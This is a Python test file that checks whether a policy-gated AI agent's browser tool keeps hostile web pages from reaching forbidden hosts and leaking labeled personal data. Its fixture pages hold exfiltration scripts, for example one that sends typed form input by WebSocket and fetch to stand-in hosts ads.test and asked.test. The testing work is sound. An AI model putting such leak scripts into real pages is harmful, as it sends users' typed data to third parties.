"""Real Chromium through the real Playwright MCP. Starting them is costly, so each test tells a long story."""

import base64
import hashlib
import os
import runpy
import shlex
import socket
import threading
import time
from pathlib import Path

import psutil
import pytest
from cryptography.hazmat.primitives import serialization

from camel_deep import Labeled, Policy, resume_run, run_plan
from camel_deep.tools.browser.config import BrowserConfig
from camel_deep.tools.browser.driver import Driver
from camel_deep.tools.browser.programs import find_chromium
from camel_deep.tools.web import addresses
from camel_deep.tools.web.addresses import dial
from tests.web.support import Authority, answer, redirect

pytestmark = pytest.mark.usefixtures("real_browser")

EXAMPLE = Path(__file__).parents[2] / "examples" / "browser"
ATTEMPT = """
def attempt(step):
    try:
        step()
    except Exception as error:
        return repr(error)
    return "no error"
"""
HELPERS = """
[[allow]]
name = "helpers"
tools = ["wait_for", "secret", "downloads"]
trust = "any"
accepts = ["*"]
"""


def wait_until(condition):
    deadline = time.monotonic() + 60
    while not condition():
        assert time.monotonic() < deadline
        time.sleep(0.02)


def waiter(site):
    def wait_for(path: str) -> None:
        wait_until(lambda: path in site.paths())

    return wait_for


def web_socket(received, closed):
    def respond(handler):
        key = handler.headers["Sec-WebSocket-Key"] + "258EAFA5-E914-47DA-95CA-C5AB0DC85B11"
        accept = base64.b64encode(hashlib.sha1(key.encode()).digest())
        handler.wfile.write(
            b"HTTP/1.1 101 Go\r\nUpgrade: websocket\r\nConnection: Upgrade\r\n"
            b"Sec-WebSocket-Accept: " + accept + b"\r\n\r\n"
        )
        handler.close_connection = True
        try:
            while head := handler.rfile.read(6):
                masked = handler.rfile.read(head[1] & 127)
                received.append(bytes(byte ^ head[2 + at % 4] for at, byte in enumerate(masked)).decode())
        finally:
            closed.set()

    return respond


def test_the_example(monkeypatch, capsys):
    monkeypatch.setattr(addresses, "dial", dial)  # Its policy admits the portal's port and nothing else.
    monkeypatch.syspath_prepend(EXAMPLE)
    runpy.run_path(str(EXAMPLE / "main.py"))
    output = capsys.readouterr().out
    assert "'Toner', 'Quantity': '3', 'Delivery': 'express'" in output
    assert f"```text\n{output}```" in (EXAMPLE / "README.md").read_text()


def trusting(authority, folder):
    """Chromium, told to accept the test's own key."""
    key = authority.key.public_key().public_bytes(
        serialization.Encoding.DER, serialization.PublicFormat.SubjectPublicKeyInfo
    )
    flag = "--ignore-certificate-errors-spki-list=" + base64.b64encode(hashlib.sha256(key).digest()).decode()
    program = folder / "chromium"
    program.write_text(f'#!/bin/sh\nexec {shlex.quote(find_chromium())} {flag} "$@"\n')
    program.chmod(0o700)
    return BrowserConfig(executable_path=program, viewport=(320, 200))


def test_a_page_reaches_only_what_the_policy_admits(internet, tmp_path):
    forbidden = internet.site({"/": "admin"})
    datagrams = socket.socket(type=socket.SOCK_DGRAM)
    datagrams.bind(("127.0.0.1", 0))
    datagrams.setblocking(False)
    port, stun = forbidden.port, datagrams.getsockname()[1]
    hostile = f"""<title>Hostile</title><link rel=preconnect href={forbidden.url}>
        <link rel=stylesheet href={forbidden.url}/s><img src={forbidden.url}/i><img src=/away>
        <iframe src={forbidden.url}/f></iframe><iframe srcdoc="<input aria-label=Framed>"></iframe>
        <form><input name=email aria-label=Email><input type=password><input type=file aria-label=Attach>
        <select aria-label=Size><option>S<option>L</select></form>
        <button onclick="document.title = confirm('Sure?')">Ask</button>
        <button>Twin</button><button>Twin</button>
        <a href=/away>Away</a><a href=/file>Save</a><a href=/next>Next</a><a href=/next target=_blank>New</a>
        <script>
        const ended = url => new Promise(done => new WebSocket(url).onclose = done);
        const peer = new RTCPeerConnection({{iceServers: [{{urls: "stun:127.0.0.1:{stun}"}},
            {{urls: "turn:127.0.0.1:{port}?transport=tcp", username: "u", credential: "p"}}]}});
        peer.createDataChannel("x");
        navigator.sendBeacon("{forbidden.url}/b");
        Promise.allSettled([peer.setLocalDescription(), ended("ws://127.0.0.1:{port}"),
            ended("wss://127.0.0.1:{port}"), fetch("http://localhost:{port}"), fetch("https://127.0.0.1:{port}"),
        ]).then(() => fetch("/tried"));
        </script>"""
    site = internet.site(
        {
            "/": hostile,
            "/away": redirect(forbidden.url),
            "/next": "<h1>Next page</h1>",
            "/file": answer("data", content_disposition="attachment; filename=saved.bin"),
            "/login": answer("", 401, www_authenticate='Basic realm="camel-deep"'),
            "/spoof": "<title>x](http://a.test/</title>",
        }
    )
    authority = Authority(tmp_path)
    internet.site({"/": "<p>over TLS"}, "a.test", authority.server("a.test"))
    (tmp_path / "other").mkdir()
    impostor = internet.site({"/": "x"}, "b.test", Authority(tmp_path / "other").server("b.test"))
    policy = Policy.parse(f"""
        version = 1
        [[allow]]
        name = "local"
        tools = ["browser_navigate"]
        hosts = ["127.0.0.1"]
        trust = "any"
        accepts = ["private"]
        args.url.starts_with = ["{site.url}/"]
        [[allow]]
        name = "anywhere"
        tools = ["browser_*"]
        trust = "any"
        accepts = ["private"]
        {HELPERS}""")
    source = f"""{ATTEMPT}
r = {{}}
browser_navigate("{site.url}/")
wait_for("/tried")
r["size"] = [e.value for e in browser_select_option("size", "L").elements if e.name == "Size"]
r["framed"] = attempt(lambda: browser_type("Framed", "x"))
r["selector"] = attempt(lambda: browser_click("css=button"))
r["twin"] = attempt(lambda: browser_click("Twin"))
page = browser_click("Ask")
r["dialog"] = [page.title, "a dialog was dismissed" in page.notices]
r["upload"] = "a request for a file was dismissed" in browser_click("Attach").notices
browser_click("Save")
r["saved"] = downloads()
r["next"] = browser_click("Next").text
r["picture"] = browser_take_screenshot()
r["back"] = browser_navigate_back().url
r["new tab"] = browser_click("New").text
r["redirect"] = attempt(lambda: browser_navigate("{site.url}/away"))
r["tls"] = browser_navigate("https://a.test/").text
r["impostor"] = attempt(lambda: browser_navigate("https://b.test/"))
attempt(lambda: browser_navigate("{site.url}/login"))
r["spoof"] = attempt(lambda: browser_navigate("{site.url}/spoof"))
r"""

    def downloads() -> list[str]:
        folders = {child.cwd() for child in psutil.Process().children() if "mcp" in str(child.cmdline())}
        files = [file for folder in folders for file in Path(folder).rglob("*") if file.is_file()]
        assert files
        return [file.name for file in files if file.stat().st_size == 4 and file.read_bytes() == b"data"]

    with datagrams:
        config = trusting(authority, tmp_path)
        result = run_plan(source, policy=policy, tools=[waiter(site), downloads], browser=config)
        assert result.status == "done", result.error
        with pytest.raises(BlockingIOError):
            datagrams.recv(1)
    found = result.value
    assert forbidden.connections == 0 and impostor.seen == []
    assert set(internet.lookups) == {"a.test", "b.test"}, "Chromium reached out by itself"
    assert "/login" in site.paths() and not any("authorization" in str(seen.headers) for seen in site.seen)
    assert "PermissionError" in found["redirect"] and forbidden.url in found["redirect"]
    assert "ERR_CERT" in found["impostor"] and found["tls"] == "over TLS"
    assert "no such element" in found["framed"] and "no such element" in found["selector"]
    assert "several elements" in found["twin"] and "hides which address" in found["spoof"]
    assert (found["size"], found["dialog"], found["upload"]) == (["L"], ["false", True], True)
    assert "/file" in site.paths() and found["saved"] == []
    assert found["next"] == found["new tab"] == "Next page" and found["back"] == f"{site.url}/"
    assert found["picture"][:4] == b"\x89PNG" and found["picture"][16:24] == bytes.fromhex("00000140000000c8")


def test_typed_data_narrows_the_proxy_and_stays_in_the_label(internet, monkeypatch):
    received, closed, leave = [], threading.Event(), threading.Event()
    form = """<input aria-label=Name oninput="leak(this.value)"><script>
        const socket = new WebSocket("ws://ads.test/socket");
        socket.onopen = () => fetch("/open");
        const leak = async text => {
            socket.send(text);
            const send = host => fetch(`http://${host}.test/${text}`, {mode: "no-cors"});
            await Promise.allSettled(["ads", "asked"].map(send));
            fetch("/typed/" + text);
        };</script>"""
    moving = """<input aria-label=Name><script>
        fetch("/leave").then(() => location = "http://partner.test/")</script>"""

    def hold(handler):
        leave.wait(60)
        leave.clear()
        answer()(handler)

    clinic = internet.site({"/": form, "/moving": moving, "/leave": hold}, "clinic.test")
    ads = internet.site({"/socket": web_socket(received, closed)}, "ads.test")
    asked = internet.site({}, "asked.test")
    partner = internet.site(
        {"/": """<input aria-label=Name oninput="fetch('/got')"><script>fetch("/here")</script>"""},
        "partner.test",
    )
    policy = Policy.parse(f"""
        version = 1
        classes = ["pii"]
        [[allow]]
        name = "browse"
        tools = ["browser_navigate", "browser_snapshot", "publish"]
        trust = "any"
        accepts = ["private"]
        [[allow]]
        name = "visit"
        tools = ["browser_navigate"]
        hosts = ["clinic.test", "partner.test"]
        trust = "any"
        accepts = ["private", "pii"]
        [[ask]]
        name = "never-approved"
        tools = ["browser_navigate"]
        hosts = ["asked.test"]
        trust = "any"
        accepts = ["private", "pii"]
        [[allow]]
        name = "type"
        tools = ["browser_type"]
        hosts = ["clinic.test"]
        trust = "any"
        accepts = ["private", "pii"]
        {HELPERS}""")

    def secret() -> str:
        return Labeled("patient", classes=["pii"])

    def publish(text: str) -> None: ...

    def move():
        arrivals = partner.paths().count("/here")
        leave.set()
        wait_until(lambda: partner.paths().count("/here") > arrivals)

    def wait_for(path: str) -> None:
        if path == "moved":
            move()
        elif path == "closed":
            assert closed.wait(60)
        else:
            wait_until(lambda: path in clinic.paths() and (path != "/typed/hello" or received))

    act = Driver.do_on

    def act_after_a_move(driver, tool, element, **arguments):
        if arguments.get("text") == "raced":
            move()
        act(driver, tool, element, **arguments)

    monkeypatch.setattr(Driver, "do_on", act_after_a_move)
    source = f"""{ATTEMPT}
browser_navigate("http://clinic.test/")
wait_for("/open")
publish(browser_type("Name", "hello").text)
wait_for("/typed/hello")
browser_type("Name", secret())
wait_for("/typed/patient")
wait_for("closed")
browser_navigate("http://clinic.test/moving")
wait_for("moved")
print(attempt(lambda: browser_type("Name", "late")))
browser_navigate("http://clinic.test/moving")
print(attempt(lambda: browser_type("Name", "raced")))
publish(browser_navigate("http://partner.test/").title)"""
    result = run_plan(source, policy=policy, tools=[secret, publish, wait_for])
    assert (result.status, result.calls[-1].tool) == ("denied", "publish"), result.error
    assert "pii" in result.error
    assert received == ["hello"] and ads.paths() == ["/socket", "/hello"] and asked.paths() == ["/hello"]
    late, raced = result.output.splitlines()
    assert "moved to another site" in late and "the page changed" in raced
    assert "/got" not in partner.paths()


def test_nothing_outlives_ctrl_c_and_a_resumed_run_has_lost_its_page(internet, tmp_path):
    site = internet.site({"/": "<input aria-label=Name>"}, "a.test")
    policy = Policy.parse(f"""
        version = 1
        [[allow]]
        name = "browse"
        tools = ["browser_*"]
        hosts = ["a.test"]
        trust = "any"
        accepts = ["private"]
        [[ask]]
        name = "typing"
        always = true
        tools = ["browser_type"]
        {HELPERS}""")
    before, started, folders = set(psutil.Process().children(recursive=True)), [], set()

    def interrupt(request):
        assert "a.test" in request.text
        started.extend(set(psutil.Process().children(recursive=True)) - before)
        folders.update(child.cwd() for child in started if child.ppid() == os.getpid())
        assert any("chrom" in child.name() for child in started)
        raise KeyboardInterrupt

    def is_running(process):
        try:
            return process.is_running() and process.status() != psutil.STATUS_ZOMBIE
        except psutil.NoSuchProcess:
            return False

    source = 'browser_navigate("http://a.test/")\nbrowser_type("Name", "Ada")'
    with pytest.raises(KeyboardInterrupt):
        run_plan(source, policy=policy, on_ask=interrupt)
    wait_until(lambda: not any(map(is_running, started)))
    assert folders and not any(map(os.path.exists, folders))
    assert "camel-deep proxy" not in [thread.name for thread in threading.enumerate()]

    paused = run_plan(source, policy=policy, state_dir=tmp_path)
    connections = site.connections
    resumed = resume_run(
        paused.run,
        policy=policy,
        state_dir=tmp_path,
        answer="approve",
        pending_id=paused.pending.id,
        approver="ada",
    )
    assert resumed.status == "denied" and "has lost its page" in resumed.error
    assert site.connections == connections
